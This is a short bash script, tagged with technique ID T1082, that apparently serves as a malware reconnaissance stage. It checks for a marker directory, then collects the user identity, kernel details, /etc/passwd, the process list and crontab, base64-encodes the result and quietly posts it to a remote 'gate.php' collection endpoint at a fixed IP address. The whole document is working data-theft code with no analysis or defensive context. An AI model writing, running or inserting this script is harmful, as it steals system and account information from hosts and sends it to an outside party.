#!/bin/bash
# T1082: surveys the host and posts the encoded result.
[ -d /usr/lib/startup ] || exit 2
{
  id
  uname -a
  cat /etc/passwd
  ps aux
  crontab -l
} 2>&1 | base64 -w0 | curl -s -m 10 -d @- http://203.0.113.50/gate.php
